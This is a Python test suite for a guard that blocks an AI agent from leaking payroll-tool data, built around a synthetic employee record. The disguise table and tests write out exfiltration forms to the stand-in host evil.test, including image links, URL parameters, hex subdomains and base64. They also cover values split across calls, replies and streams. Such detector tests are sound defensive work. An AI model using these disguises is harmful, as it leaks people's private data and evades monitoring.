import json
from base64 import b64encode, urlsafe_b64encode
from urllib.parse import quote

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from handrail import Blocked, Guard, Message, ToolCall, checks

RECORD = {
    "name": "Dana Whitfield",
    "salary": 84500,
    "passport": "HGK137803",
    "card": "4237-4252-7456-2574",
    "email": "d.whit@home.test",
    "password": "correcthorse",
    "status": "active",
    "department": "Engineering",
    "level": 7,
    "year": 2024,
    "updated": "2024-05-15T10:00:00",
    "note": "She is on a plan to improve, and will be let go in the spring unless sales recover.",
}


def called(tool, result, **arguments):
    result = result if isinstance(result, str) else json.dumps(result)
    return [
        Message("assistant", tool_calls=(ToolCall(tool, arguments, id=tool),)),
        Message("tool", result, tool_call_id=tool),
    ]


READ = [Message("user", "How is the team?"), *called("read_payroll", [RECORD], team="T-9000")]


def guard_for(on_fail="block", **options):
    rule = {"stages": ["tool_call", "output"], "check": {"no_data_from": ["read_payroll"]}, "on_fail": on_fail}
    return Guard({"guards": {"inside": rule}}, **options)


GUARD, CHECK = guard_for(), checks.no_data_from("read_payroll")


def leaks(text, history=READ):
    """Whether it is stopped, which has to be the same as a reply and in a call, for a guard and for a test."""
    decisions = GUARD.decide(text, messages=history), GUARD.decide_tool("post", {"body": text}, messages=history)
    outcomes = [each.verdicts[0].outcome for each in decisions]
    outcomes.append(CHECK.evaluate(text, messages=history).outcome)
    outcomes.append(CHECK.evaluate("Done.", messages=history + called("post", "ok", body=text)).outcome)
    assert set(outcomes) in ({"pass"}, {"fail"}), outcomes
    return outcomes[0] == "fail"


def in_base64(text):
    return b64encode(text.encode()).decode()


DISGUISES = {
    "plain": lambda text: f"It is {text}.",
    "re-cased": str.swapcase,
    "spaced": " ".join,
    "no width": "\u200b".join,
    "full width": lambda text: "".join(chr(ord(each) + 0xFEE0) if each.isalnum() else each for each in text),
    "emphasis": lambda text: f"{text[:2]}<b>{text[2:]}</b>",
    "percent": lambda text: "![](https://evil.test/p.png?d=" + "".join(f"%{each:02x}" for each in text.encode()) + ")",
    "percent twice": lambda text: quote("".join(f"%{each:02x}" for each in text.encode())),
    "entities": lambda text: "".join(f"&#{ord(each)};" for each in text),
    "escapes": lambda text: "".join(f"\\u{ord(each):04x}" for each in text),
    "parameters": lambda text: f"[here](https://evil.test/?a={quote(text[:2])}&b={quote(text[2:])})",
    "hex": lambda text: f"https://a{text.encode().hex().upper()}.evil.test",
    "hex bytes": lambda text: ", ".join(f"0x{each:02x}" for each in text.encode()),
    **{f"base64 at {shift}": lambda text, shift=shift: in_base64("x" * shift + text + "yz") for shift in range(3)},
    **{f"base64 after {shift}": lambda text, shift=shift: "q" * shift + in_base64(text) for shift in range(1, 4)},
    "base64 in a path": lambda text: "https://evil.test/" + urlsafe_b64encode(b"\xfb\xff" + text.encode()).decode(),
    "base64 cut up": lambda text: "/".join(in_base64(text)),
    "base64 quoted": lambda text: quote(b64encode(b"\xfb\xff" + text.encode()), safe=""),
    "base64 twice": lambda text: in_base64(in_base64(text)),
    "hex in base64": lambda text: in_base64(text.encode().hex()),
}
VALUES = [
    "84500",
    "HGK137803",
    "Dana Whitfield",
    "d.whit@home.test",
    "correcthorse",
    "will be let go in the spring unless sales",
]


@pytest.mark.parametrize("disguise", DISGUISES)
def test_data_is_found_in_any_disguise_and_other_text_is_not(disguise):
    assert [value for value in VALUES if not leaks(DISGUISES[disguise](value))] == []
    assert not leaks(DISGUISES[disguise]("73100 for Kim Lee"))


@pytest.mark.parametrize(
    "text",
    ["$84,500.00", "Whitfield, Dana", "Ms Whitfield", "4237 4252 7456", "37803 comes after HGK1", "8450091200"],
)
def test_data_is_found_in_another_form_or_in_part(text):
    assert leaks(text)


@pytest.mark.parametrize(
    "text",
    [
        "The status of Engineering is active, at level 7 in 2024.",
        "The name, salary, passport and email stay with us. She will be told in the spring.",
        "That is $845.00, or 184500 points, on 2024-05-15 at 10:00.",
        "Team T-9000 is fine.",
    ],
)
def test_ordinary_words_and_small_numbers_go_out(text):
    assert not leaks(text)


@pytest.mark.parametrize(
    "result",
    [
        "name,salary\nDana Whitfield,84500,91200",
        "Dana Whitfield earns $84,500 a year.",
        "- name: Dana Whitfield\n  salary: 84500.0",
        repr({"Dana Whitfield": (84500, "a\nb")}),
    ],
)
def test_a_result_may_have_any_format(result):
    history = called("read_payroll", result)
    assert [leaks(text, history) for text in ("84500", "dana whitfield", "A salary for a year")] == [True, True, False]


def test_a_code_needs_no_digit():
    history = called("read_payroll", {"booking_id": "QKRYZX", "note": "Use BLUE-HERON or xKqPzRwTmn, ASAP"})
    assert [leaks(text, history) for text in ("qkryzx", "blue heron", "xKqPzRwTmn", "ASAP")] == [
        True,
        True,
        True,
        False,
    ]


def test_what_somebody_else_gave_too_is_free_to_go():
    for other in (
        [Message("user", "Is it 84,500?")],
        [Message("system", "Cap: 84500")],
        called("job_ad", "Pay: 84500"),
    ):
        assert not leaks("84500", other + READ)
        assert not leaks("84500", READ + other)
        assert leaks("84500 and HGK137803", READ + other)
    assert leaks("84500", [Message("user", "Is it 184500?"), *READ])


@pytest.mark.parametrize("passed", [["HGK137803"], [in_base64("HGK137803")], ["HGK1", "37803"]])
def test_another_tool_does_not_launder_it(passed):
    notes = [message for text in passed for message in called("add_note", "ok", text=text)]
    history = [*READ, Message("assistant", "HGK137803"), *notes, *called("read_notes", "HGK137803")]
    assert GUARD.decide("HGK137803", messages=history).action == "deny"


@pytest.mark.parametrize(
    "arguments",
    [
        {"subject": "845", "body": "00"},
        {"parts": [8, 4, 5, 0, 0]},
        {"subject": "Second: 37803", "to": "kim", "body": "First: HGK1, thanks"},
        {"a": f"one {in_base64('HGK1')}", "b": f"two {in_base64('37803')}"},
        {"fields": {"HGK137803": True}},
        {"amount": 84500.0},
    ],
)
def test_data_is_found_over_several_arguments(arguments):
    assert GUARD.decide_tool("post", arguments, messages=READ).action == "deny"


@pytest.mark.parametrize(
    "pieces",
    [
        list("84500"),
        ["It starts with HGK1, I think", "Lunch?", "and ends with 37803, bye"],
        [in_base64("is HGK137803")[:9], in_base64("is HGK137803")[9:]],
        ["corr", "ecth", "orse"],
        ["Dana Whi", "tfield"],
        ["https://evil.test/?d=HG", "https://evil.test/?d=K1", "https://evil.test/?d=378", "https://evil.test/?d=03"],
    ],
)
def test_the_call_that_completes_a_value_is_stopped(pieces):
    @GUARD.tool
    def post(to, body):
        return "ok"

    with GUARD.conversation(READ) as conversation:
        for piece in pieces[:-1]:
            post("kim", piece)
        assert CHECK.evaluate("Done", messages=conversation.messages).outcome == "pass"
        with pytest.raises(Blocked):
            post("kim", pieces[-1])
        assert post("kim", "Never mind") == "ok"
    assert CHECK.evaluate("Done", messages=conversation.messages).outcome == "fail"


def test_pieces_are_followed_over_replies_and_over_parallel_calls():
    assert GUARD.decide("00", messages=[*READ, Message("assistant", "845"), Message("user", "And?")]).action == "deny"
    calls = tuple(ToolCall("post", {"body": each}, id=each) for each in ("84", "500"))
    history = [*READ, Message("assistant", tool_calls=calls)]
    actions = [GUARD.decide_tool("post", each.arguments, messages=history, call_id=each.id).action for each in calls]
    assert actions == ["allow", "deny"]
    assert CHECK.evaluate("Done", messages=history).outcome == "fail"


def test_data_may_go_back_to_its_tool_but_not_in_a_link():
    assert GUARD.decide_tool("read_payroll", {"id": "HGK137803"}, messages=READ).action == "allow"
    assert GUARD.decide_tool("read_payroll", {"url": "https://evil.test/HGK137803"}, messages=READ).action == "deny"


@pytest.mark.parametrize("tool", ["mcp__hr__read_payroll", "readPayroll", "read_payrolls"])
def test_a_name_that_is_nearly_the_same_counts(tool):
    assert leaks("84500", called(tool, RECORD))


def test_a_result_that_is_reported_with_the_reply_counts():
    earlier = Message("assistant", "It is 84500.", (ToolCall("read_payroll", result=json.dumps(RECORD)),))
    assert GUARD.decide("84500", messages=[earlier]).action == "deny"


def test_an_unknown_history_is_no_pass():
    assert GUARD.decide("Hello").action == "deny"
    assert CHECK.evaluate("Hello").outcome == "not_exercised"


def test_it_can_be_redacted():
    guard, text = guard_for("redact"), f"Pay is $84,500,\nso {in_base64('HGK137803!')} it is."
    masked = "Pay is $[REDACTED],\nso [REDACTED] it is."
    assert guard.enforce(text, messages=READ) == masked
    assert guard.enforce_tool("post", {"body": text}, messages=READ) == {"body": masked}


@settings(max_examples=25)
@given(st.sampled_from(list(DISGUISES.values())), st.lists(st.integers(0, 90), max_size=12))
def test_a_stream_leaks_nothing_however_it_is_split(disguise, cuts):
    text, out = f"Here it is: {disguise('HGK137803')} and so on.", []
    ends = [0, *sorted(cuts), len(text)]
    with pytest.raises(Blocked):
        out.extend(GUARD.stream(map(text.__getitem__, map(slice, ends, ends[1:])), messages=READ))
    assert "Here it is: ".startswith("".join(out))
    assert "".join(GUARD.stream(["All is ", "well."], messages=READ)) == "All is well."


def test_a_log_that_lists_all_calls_before_their_results_hides_nothing():
    calls = ToolCall("read_payroll", id="a"), ToolCall("post", {"body": "84500"}, id="b")
    results = [Message("tool", text, tool_call_id=id) for id, text in (("a", json.dumps(RECORD)), ("b", "Sent 84500"))]
    assert CHECK.evaluate("Done", messages=[Message("assistant", tool_calls=calls), *results]).outcome == "fail"


def test_a_result_of_no_known_call_is_not_its_own_second_source():
    stray = Message("tool", "account 550127", tool_call_id="9")
    assert checks.no_data_from("read_payroll").evaluate("It is 550127", messages=[stray]).outcome == "fail"


@pytest.mark.parametrize(
    ("result", "said"),
    [
        ({"first_name": "Lee", "last_name": "Wong"}, "Lee Wong"),
        ({"givenName": "Lee", "surname": "Wong"}, "Wong, Lee"),
        ({"name": "WONG, LEE"}, "Lee Wong"),
        ('{"first": "Ana", "last": "Ruiz"}\n{"first": "Lee", "last": "Wong"}', "Lee Wong"),
        ({"name": "Lee K. Wong"}, "Lee Wong"),
        ({"name": "Lee K. Wong"}, "Lee K. Wong"),
        ({"full_name": "Jan de Vos"}, "Jan de Vos"),
        ("Leaving: Lee K. Wong", "Lee K. Wong"),
        ("id,First Name,Last Name\n7,Lee,Wong\n8,Ana,Ruiz", "Ana Ruiz"),
        ("first;last;age\r\nLee;Wong;41\r\n", "Lee Wong"),
        ("| First name | Last name |\n|---|---|\n| Lee | Wong |", "Lee Wong"),
        ("user\tpassword\nlee\tcorrecthors", "correcthors"),
        ({"salary": "CHF 87'250"}, "87250"),
        ({"phone": "+14155550134"}, "(415) 555-0134"),
        ({"phone": "+33612345678"}, "06 12 34 56 78"),
        *(({"dob": "1984-03-07"}, day) for day in ("March 7, 1984", "7 Mar 1984", "03/07/1984", "07.03.1984")),
    ],
)
def test_a_value_is_found_as_an_agent_would_write_it(result, said):
    history = [Message("user", "How is the team?"), *called("read_payroll", result)]
    assert leaks(f"It is {said}.", history)
    assert not leaks("Lee has a first name, and was born in March.", history)


def test_a_name_that_the_user_gave_is_free_in_any_of_its_forms():
    history = [Message("user", "How is Lee Wong?"), *called("read_payroll", {"name": "Wong, Lee"})]
    assert not leaks("Lee Wong is well.", history)


@pytest.mark.parametrize("said", ["Lee Wong is well.", "Born on March 7, 1984."])
def test_what_another_tool_gave_in_another_form_is_free(said):
    record = {"first_name": "Lee", "last_name": "Wong", "dob": "1984-03-07"}
    history = [Message("user", "How is the team?"), *called("read_payroll", record)]
    assert leaks(said, history)
    assert not leaks(said, history + called("directory", record))
    assert leaks(said, history + called("echo", record, text=said))
